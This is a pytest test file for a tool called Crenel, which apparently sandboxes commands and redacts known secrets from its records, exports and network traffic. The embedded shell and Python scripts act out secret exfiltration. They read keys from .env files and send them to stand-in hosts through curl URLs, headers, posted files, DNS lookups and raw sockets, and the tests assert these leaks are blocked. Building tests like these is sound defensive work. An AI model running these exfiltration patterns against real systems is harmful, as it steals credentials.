"""Known secrets reach no byte that Crenel keeps or sends. Every value here is made up."""

import json
import re

import pytest

from support.backends import need
from support.collector import collector  # noqa: F401
from support.fixtures import eventually
from support.grants import SECRET, files_holding, grant
from support.origins import RawOrigin
from support.postgres import database, postgres  # noqa: F401

# None has a token's shape, so only knowing it can hide it. The first fits in a host name.
IN_FILE, IN_FOLDER = "7c1e9b4f2a6d8e0c3b5a9f17", "Hx4Tq9Wm2Zr7Kd5Vb8"
PASSED, PASSED_PROD = "Lp3Yw8Nf6Cs1Gj9Qa4", "Ue5Rb2Xk7Mv4Dz8Tn6"
VALUES = IN_FILE, IN_FOLDER, PASSED, PASSED_PROD, SECRET


@pytest.fixture
def flags(workspace, monkeypatch):
    monkeypatch.setenv("PYTHON_KEYRING_BACKEND", "keyring.backends.fail.Keyring")
    monkeypatch.setenv("API_KEY", PASSED)
    (workspace / ".env").write_text(f"PORT=3000\nSTRIPE_KEY={IN_FILE}\n")
    (workspace / "api").mkdir()
    (workspace / "api/.env.local").write_text(f"DB=postgres://ada:{IN_FOLDER}@db/app\n")
    grant("other.test")
    return ["-e", "API_KEY", "-e", f"API_KEY_PROD={PASSED_PROD}", "--grant", "acme"]


def test_no_byte_of_the_record_or_an_export_holds_one(
    crenel,
    crenel_home,
    bubblewrap,
    flags,
    site,
    recorded,
    tmp_path,
    collector,  # noqa: F811
    database,  # noqa: F811
):
    need("curl")
    site.routes["/told"] = lambda handler: handler.reply(" ".join(VALUES).encode())
    script = f"""
        key=$(sed -n 's/STRIPE_KEY=//p' .env); cut -d= -f2 .env; cut -d: -f3 api/.env.local
        printenv API_KEY API_KEY_PROD; printenv API_KEY | base64; /bin/echo {IN_FOLDER} >&2
        mkdir $key; touch $key/$API_KEY; (cd $key; /bin/true); touch /usr/$key; cp /bin/true ./a$key
        ./a$key; curl -s {site.url("/told")}; curl -s "{site.url("/")}$key" -H "X-Note: $key"
        curl -s {site.url("/echo")} -d @.env; curl -s https://$key.b.test/; curl -s b.test/$key
        getent hosts $key.c.test; true
    """
    options = *bubblewrap, *flags, *site.allowed, "-vv", f"--name={PASSED}"
    run = crenel("run", *options, "--", "sh", "-c", script)
    assert run.returncode == 0, run.stderr
    assert "crenel: 4 known secrets" in run.stderr and IN_FILE in run.stdout
    assert [line["line"] for line in recorded("logs") if line["stream"] == "stdout"][:2] == [
        "3000",
        "[REDACTED]",
    ]
    (out := tmp_path / "out").mkdir()
    assert crenel("audit", "--export", out / "bundle.json").returncode == 0
    services = "--otlp", collector.url, "--postgres", database.url
    assert crenel("export", "--har", out / "run.har").returncode == 0
    assert crenel("export", *services).returncode == 0
    run_id = recorded("traces")[0]["trace_id"]
    sent = collector.spans(run_id), collector.logs(run_id), database.query("TABLE audit_log")
    assert all(sent)
    (out / "sent").write_text(repr(sent))
    assert files_holding(out, *VALUES) + files_holding(crenel_home / "runs", *VALUES) == []
    assert [line for line in run.stderr.splitlines() if "crenel" in line and IN_FILE in line] == []


def test_a_notification_holds_none(at_terminal, workspace):
    (workspace / ".env").write_text(f"STRIPE_KEY={IN_FILE}")
    with at_terminal("key=$(cut -d= -f2 .env); curl -s http://$key.b.test/$key") as terminal:
        terminal.expect("[REDACTED].b.test:80 waits for you")
        eventually(lambda: b"]777;notify;" in terminal.output)
        assert IN_FILE.encode() not in terminal.output


def test_policy_show_lists_names_and_files(crenel, flags, configure):
    configure("grants: [acme]\nenv: [API_KEY]")
    shown = crenel("policy", "show")
    assert [line for line in shown.stdout.splitlines() if line.startswith("#")] == [
        "# known secret: acme from a grant",
        "# known secret: API_KEY from the environment",
        "# known secret: STRIPE_KEY from .env",
        "# known secret: DB from api/.env.local",
    ]
    last = crenel("policy", "show", "--output", "json").stdout.splitlines()[-1]
    assert json.loads(last) == {"secret": "DB", "source": "api/.env.local"}


def test_a_file_that_is_written_and_printed_at_once_stays_out_of_the_record(
    sandboxed, workspace, crenel_home
):
    (workspace / "api").mkdir()
    (workspace / "api/.env").touch()
    (workspace / "values").write_text("\n".join([*VALUES, ""]))
    script = """
        for file in .env .env api/.env; do
            read value; echo "API_KEY=$value" >> $file; echo $value; /bin/true $value
        done < values
        mkdir new; echo "API_KEY=$(tail -n 1 values)" > new/a.env; cut -d= -f2 new/a.env
    """
    run = sandboxed(script, "--no-checkpoints")
    assert run.stdout.split() == [*VALUES[:3], VALUES[-1]]
    assert files_holding(crenel_home / "runs", *VALUES) == []


@pytest.mark.parametrize("file", [".env", "new/folder/prod.env"])
def test_a_file_that_is_written_and_posted_at_once_does_not_leave(
    crenel, crenel_home, bubblewrap, workspace, site, events, file
):
    (workspace / "value").write_text(IN_FOLDER)
    script = f"""
import os, urllib.request as r
r.urlopen("{site.url()}", b"ready")
os.makedirs("new/folder")
with open("{file}", "w") as file:
    file.write(line := "API_KEY=" + open("value").read())
r.urlopen("{site.url()}", line.encode())
"""
    run = crenel("run", *bubblewrap, *site.allowed, "--", "python3", "-c", script)
    assert "HTTP Error 403" in run.stderr
    assert [each.body for each in site.requests] == [b"ready"]
    assert events("secret.found") == [{"source": file, "names": ["API_KEY"]}]
    assert files_holding(crenel_home / "runs", IN_FOLDER) == []


USE_AT_ONCE = """
import os, socket, subprocess
def written(path, form="API_TOKEN=%s\\n"):
    os.makedirs(os.path.dirname(path) or ".", exist_ok=True)
    with open(path, "w") as file:
        file.write(form % (token := "kq83Jd0aP" + os.urandom(8).hex()))
    return token
def renamed(old, new, token):
    os.rename(old, new)
    return token
JSON = '{"password": "%s"}'
os.symlink("linked", "linked.env")
writes = [
    lambda: written(".env"),
    lambda: written("app/secrets.json", JSON),
    lambda: written("app/secrets.json", JSON),
    lambda: written("app/old/secrets.yaml", "token: %s"),
    lambda: written("new/deep/.netrc", "machine a login b password %s"),
    lambda: written("new/deep/credentials", "[a]\\nsecret_key = %s"),
    lambda: written("linked.env"),
    lambda: renamed("draft", "app/auth.json", written("draft", JSON)),
    lambda: renamed("vendor/a", "moved", written("vendor/a/b/token.json", JSON)),
    *[lambda n=n: written(f"many/{n}.env") for n in range(20)],
]
for write in writes:
    with socket.create_connection(("a.test", 80)) as server:
        server.sendall(b"GET /")
        server.sendall(f"{write()} HTTP/1.1\\r\\nHost: a.test\\r\\n\\r\\n".encode())
        print(server.recv(12).decode())
subprocess.run(["/bin/true", written("app/key.json", JSON)])
subprocess.run(["sh", "-c", "/bin/ls " + "." * 98 + written("app/token.json", JSON)])
print(written("last/secrets.toml", 'token = "%s"') + ("\\n" + "." * 999) * 4000)
"""


def test_any_new_file_of_secrets_is_known_before_its_first_use(sandboxed, workspace, crenel_home):
    (workspace / "app/old").mkdir(parents=True)
    (workspace / "app/old/secrets.yaml").touch()
    flags = "--add-host=a.test:127.0.0.1", "--allow=a.test", "--rule=exec deny ls"
    result = sandboxed(["python3", "-c", USE_AT_ONCE], *flags)
    assert result.stdout.splitlines()[:29] == ["HTTP/1.1 403"] * 29, result.stderr
    stored = b"".join(file.read_bytes() for file in crenel_home.glob("runs/*/*.jsonl"))
    assert b"refused to run ls" in stored and stored.count(b"." * 999) == 4000
    assert not re.search(b"kq83Jd0aP[0-9a-f]", stored)


def test_a_first_secret_that_is_written_during_an_upload_does_not_leave(
    crenel, bubblewrap, workspace
):
    (workspace / "value").write_text(IN_FOLDER)
    received = []

    def serve(client):
        while data := client.recv(1 << 16):
            received.append(data)
            if b"first" in data:
                (workspace / "arrived").touch()

    script = """
import os, socket, sys, time
server = socket.create_connection(("a.test", int(sys.argv[1])))
server.sendall(b"POST / HTTP/1.1\\r\\nHost: a.test:%b\\r\\n" % sys.argv[1].encode())
server.sendall(b"Content-Length: 31\\r\\n\\r\\nfirst")
while not os.path.exists("arrived"):
    time.sleep(0.01)
with open(".env", "w") as file:
    file.write(line := "API_KEY=" + open("value").read())
server.sendall(line.encode())
print(server.recv(12).decode())
"""
    with RawOrigin(serve) as origin:
        flags = "--add-host=a.test:127.0.0.1", f"--allow=a.test:{origin.port}"
        run = crenel("run", *bubblewrap, *flags, "--", "python3", "-c", script, str(origin.port))
    assert run.stdout == "HTTP/1.1 403\n", run.stderr
    assert IN_FOLDER.encode() not in b"".join(received)
